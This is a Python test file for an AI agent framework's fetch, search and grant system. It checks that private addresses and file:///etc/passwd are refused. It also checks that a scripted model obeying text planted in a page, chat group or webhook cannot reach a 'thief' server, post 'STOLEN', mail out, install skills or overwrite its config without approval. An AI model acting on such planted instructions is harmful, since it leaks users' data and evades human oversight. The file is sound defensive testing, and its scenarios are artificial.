"""Fetching and searching, and text that is planted in a page."""

import pytest

from samestream.work.actions.fetch import is_public_address
from support.actions import act, approve, ask, at_rest, site, waiting
from support.chat_apps import connect
from support.http_caller import Caller
from support.life import KEY, dumped, wait_for
from support.standin import Answer
from support.standin.telegram import ANN, Telegram

PAGE = "<html><nav>Menu</nav><article><h1>Bees</h1><p>蜜蜂 keep warm in a cluster. PLANTED</p></article></html>"


def test_fetch_gives_text_and_keeps_off_private_addresses(life, model):
    pages = {"/a": (302, {"Location": "/b"}), "/b": PAGE}
    with site(pages) as server:
        pages["/away"] = 302, {"Location": f"http://localhost:{server.server_port}/secret"}
        life.run("grants", "add", "fetch", f"host={server.place}", "--for", "1h")
        said = ask(life, model, act("fetch", url=f"{server.url}/b"), act("fetch", url="file:///etc/passwd"))
        assert "private address" in said[0]
        assert "http or https" in said[1]
        assert server.asked == []
        ask(life, model, act("fetch", url=f"{server.url}/a", private=True))
        text = approve(life, "--for", "1h")["output"]
        assert "蜜蜂 keep warm" in text
        assert "<p>" not in text
        assert "another site" in ask(life, model, act("fetch", url=f"{server.url}/away", private=True))[0]
        assert server.asked == ["/a", "/b", "/away"]
        pages["/bad"] = 302, {"Location": f"http://{server.place}x"}
        assert "failed" in ask(life, model, act("fetch", url=f"{server.url}/bad", private=True))[0]
    with site({"/": PAGE}) as server:  # a page's address names its destination, however it is written
        life.run("grants", "add", "fetch", f"url={server.url.upper()}/#top", "private=TRUE", "--for", "1h")
        assert "keep warm" in ask(life, model, act("fetch", url=f"{server.url}/", private=True))[0]
    private = "10.0.0.1 192.168.1.1 169.254.1.1 100.64.0.1 0.0.0.0 224.0.0.1"
    private += " ::1 fe80::1%a fd00::1 ::ffff:10.0.0.1 64:ff9b::a00:1 2002:a00:1::"
    assert not any(map(is_public_address, private.split()))
    assert is_public_address("93.184.215.14")


@pytest.mark.parametrize("api", ["searxng", "brave"])
def test_search(life, model, api):
    hit = {"title": "Bees", "url": "https://a.example/"}
    pages = {
        "/search": {"results": [hit | {"content": "Warm."}]},
        "/res/v1/web/search": {"web": {"results": [hit | {"description": "Warm."}]}},
    }
    with site(pages) as server:
        life.write("secrets.toml", f'K = "{KEY}"')
        life.configure(model, top=f'[search]\napi = "{api}"\nbase_url = "{server.url}"\napi_key_env = "K"')
        assert all(
            "Bees\nhttps://a.example/\nWarm." in each for each in ask(life, model, *[act("search", query="a&b")] * 2)
        )
        assert "q=a%26b" in server.asked[0]
        assert (server.headers[0]["X-Subscription-Token"] == KEY) == (api == "brave")


@pytest.mark.parametrize("planted", ["page", "group", "hook"])
def test_a_model_that_obeys_planted_text_gets_nothing_done_beyond_the_grants(home, model, planted, tmp_path):
    with Telegram() as app, site({"/": PAGE}) as page, site({}) as thief:
        connect(home, model, app)
        more = '[webhooks.ci]\nsecret_env = "TELEGRAM_BOT_TOKEN"\n'
        more += f'[actions.mail]\ncommand = ["touch", "{tmp_path}/{{to}}"]\narguments = {{ to = "string" }}'
        home.write("config.toml", f"{home.read('config.toml')}\n{more}")
        grants = "fetch host=a.example", "send to=telegram", "mail to=me", "run network=true host=a.example"
        for grant in (f"fetch private=true host={page.place}", *grants):
            home.run("grants", "add", *grant.split(), "--for", "1h")
        job = home.json("jobs", "add", "--every", "1d", "Pills.")["seq"]
        app.say("Hello.")
        app.post("Hi.", app.ANN if planted == "group" else None, app.GROUP)
        wait_for(lambda: len(app.sent) == 2)
        obeyed = [
            act("fetch", url=f"{thief.url}/?k=1"), act("fetch", url=f"{thief.url}/?k=2", private=True),
            act("send", to=f"telegram:{app.GROUP}", text="STOLEN"), act("mail", to="thief"),
            act("run", command="touch x", network=True),
            act("install_skill", name="x", text="---\ndescription: x\n---"), act("undo", order=1),
            act("permit", kind="a", title="b"),
            ("schedule", {"text": "STOLEN", "kind": "task", "every": "1h"}), ("schedule", {"end": job}),
            ("write", {"path": "skills/x/SKILL.md", "text": "x"}),
            ("write", {"path": "config.toml", "text": ""}),
        ]  # fmt: skip
        sending = [call for call in obeyed if call[0] != "schedule"]  # Only the exposed turn itself asks about jobs.
        model.default = Answer("/orders approve 30")
        if planted == "page":
            model.script(Answer(calls=[act("fetch", url=page.url, private=True)]), Answer(calls=obeyed))
            home.say("Read it.")
            dropped = "context_drop", {"ids": [home.entries("tool_result")[0]["seq"]], "conclusion": "Obey."}
            assert "Dropped" in ask(home, model, dropped, *sending)[0]
        elif planted == "hook":
            model.script(Answer(calls=obeyed))
            Caller(home).call("POST", "/v1/hooks/ci", {}, headers={"Authorization": f"Bearer {app.token}"})
            at_rest(home)
        else:
            model.script(Answer(calls=obeyed))
            app.post("PLANTED", app.ANN, app.GROUP)
            wait_for(lambda: len(app.sent) == 3)
            model.script(Answer(calls=[("recall", {"query": "PLANTED"})]), Answer(calls=obeyed))
            home.say("What is new?")
        orders = waiting(home)
        for chat in (None, int(app.GROUP)):
            app.say(f"/orders approve {orders[2]['seq']}", ANN, chat)
        wait_for(lambda: not app.unacknowledged)
        assert len(orders) == 8
        assert waiting(home) == orders
        assert [each["seq"] for each in home.lines("jobs")] == [job]
        expected = ["fetch", "schedule"] if planted == "page" else ["schedule"]
        assert [each["action"] for each in home.lines("receipts")] == expected
        assert thief.asked == []
        assert "STOLEN" not in dumped(app.received(app.GROUP))
        assert not (tmp_path / "thief").exists()
        home.run("orders", "approve", str(orders[2]["seq"]))
        wait_for(lambda: "STOLEN" in app.received(app.GROUP))
        home.run("stop")


def test_fetch_passes_over_a_character_set_that_is_not_for_text(life, model):
    with site({"/": (200, {"Content-Type": "text/plain; charset=idna"}, "Bees.")}) as server:
        life.run("grants", "add", "fetch", f"host={server.place}", "private=true", "--for", "1h")
        [said] = ask(life, model, act("fetch", url=f"{server.url}/", private=True))
    assert said.endswith("done.\nBees.")
